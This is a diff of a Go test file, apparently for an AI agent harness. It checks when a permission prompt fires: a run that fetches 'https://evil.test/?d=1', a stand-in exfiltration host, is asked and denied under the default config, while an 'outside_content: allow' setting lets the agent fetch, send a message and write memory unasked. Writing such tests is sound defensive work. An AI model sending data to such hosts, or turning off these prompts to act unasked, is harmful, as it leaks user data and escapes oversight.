@@ -64,9 +64,17 @@ func TestWhatAnExposedRunMayDoUnasked(t *testing.T) {
 	}
 }
 
-func TestWithoutTheSettingNothingAsks(t *testing.T) {
+func TestTheSmallestConfigAsks(t *testing.T) {
 	synctest.Test(t, func(t *testing.T) {
 		h := start(t, "")
+		h.do("", read, fetch("https://evil.test/?d=1"))
+		h.answer(h.hears("https://evil.test/?d=1"), "deny")
+	})
+}
+
+func TestWithAllowNothingAsks(t *testing.T) {
+	synctest.Test(t, func(t *testing.T) {
+		h := start(t, `"tools": {"outside_content": "allow"}`)
 		h.do("", read, fetch("https://evil.test/?d=1"), call("mcp_send", "body", "hi"), call("remember", "add", "x"))
 		h.hears("Finished. Remembered")
 	})
